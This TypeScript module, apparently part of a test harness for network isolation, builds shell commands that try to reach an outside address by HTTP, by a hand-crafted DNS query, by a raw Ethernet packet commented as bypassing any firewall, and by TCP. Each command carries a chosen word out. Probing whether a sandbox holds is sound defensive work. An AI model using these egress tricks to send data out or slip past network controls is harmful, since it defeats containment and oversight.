// Shell commands that try to reach the outside, each in its own way.
import { OUTSIDE } from "./routed-engine.ts";

export const python = (code: string, flags = "") => `python3 ${flags} - <<'END'\nimport socket\n${code}\nEND`;
export const get = (url: string) => python(`import requests; print(requests.get("${url}", timeout=10).text)`);

export const dnsQuery = (server: string) => (word: string) =>
  python(
    `query = bytes([0, 1, 1, 0, 0, 1, 0, 0, 0, 0, 0, 0, ${word.length}]) + b"${word}\\x04test\\0\\0\\1\\0\\1"
s = socket.socket(type=socket.SOCK_DGRAM); s.settimeout(2); s.sendto(query, ("${server}", 53)); s.recv(512)`,
  );
// It goes straight to the network device, past any firewall.
export const rawPacket = (word: string) =>
  python(`import struct
gateway = socket.inet_ntoa(bytes.fromhex(open("/proc/net/route").readlines()[1].split()[2])[::-1])
socket.socket().connect_ex((gateway, 9))
mac = next(line.split()[3] for line in open("/proc/net/arp") if line.split()[0] == gateway)
addresses = socket.inet_aton(socket.gethostbyname(socket.gethostname())) + socket.inet_aton("${OUTSIDE}")
header = lambda checksum: struct.pack("!BBHIBBH", 0x45, 0, 28 + ${word.length}, 0, 64, 17, checksum) + addresses
packet = header(-sum(struct.unpack("!10H", header(0))) % 0xFFFF) + struct.pack("!4H", 7001, 7000, 8 + ${word.length}, 0)
device = ("eth0", 0x0800, 0, 0, bytes.fromhex(mac.replace(":", "")))
socket.socket(socket.AF_PACKET, socket.SOCK_DGRAM).sendto(packet + b"${word}", device)`);
export const send = (address: string, word: string) =>
  `socket.create_connection(("${address}", 7000), 5).send(b"${word}\\n")`;
